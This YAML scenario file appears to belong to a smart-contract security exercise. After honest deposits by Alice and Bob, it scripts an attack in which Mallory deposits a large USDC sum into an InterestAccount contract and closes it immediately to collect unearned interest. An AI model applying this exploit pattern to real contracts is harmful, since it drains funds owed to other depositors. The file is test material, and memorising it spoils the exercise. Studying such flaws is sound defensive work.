name: Mallory earns a month of interest in no time
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  usdc: { source: ../common.sol:Token, args: [USD Coin, USDC, 6, 100000000e6] }
  target: { source: interest_account.sol:InterestAccount, args: [usdc] }
steps:
  - call: usdc.approve(target, 40000e6)
    from: deployer
  - call: target.fundReserve(40000e6)
    from: deployer
  - call: usdc.transfer(alice, 200000e6)
    from: deployer
  - call: usdc.transfer(bob, 70000e6)
    from: deployer
  - call: usdc.approve(target, max)
    from: alice
  - call: target.deposit(180000e6)
    from: alice
  - call: usdc.approve(target, max)
    from: bob
  - call: target.deposit(60000e6)
    from: bob
  - wait: 20 days
  - call: target.withdraw(10000e6)
    from: bob
  - wait: 30 days
# attack
  - call: usdc.transfer(mallory, 500000e6)
    from: deployer
  - call: usdc.approve(target, max)
    from: mallory
  - call: target.deposit(500000e6)
    from: mallory
  - call: target.close()
    from: mallory
  - expect:
      variables:
        usdc._balances[mallory]: "> 503000e6"
